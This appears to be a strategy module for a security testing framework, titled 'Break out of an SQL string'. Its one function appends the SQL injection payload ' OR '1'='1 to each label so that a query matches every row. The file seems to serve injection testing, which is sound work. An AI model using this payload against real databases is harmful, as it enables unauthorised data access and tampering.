"""Ends each label with a quote and a condition that every row meets."""

# /// strategy
# title = "Break out of an SQL string"
# kind = "bypass"
# applies = "A label is a word."
# control = "routing/formats_the_query"
# ///
from __future__ import annotations

from fdekit import Call, Json
from fdekit.plans import given_words
from fdekit.tricks import relabel

plan = given_words


def answer(call: Call, data: Json) -> Json:
    return relabel(call, lambda label, field: f"{label}' OR '1'='1")
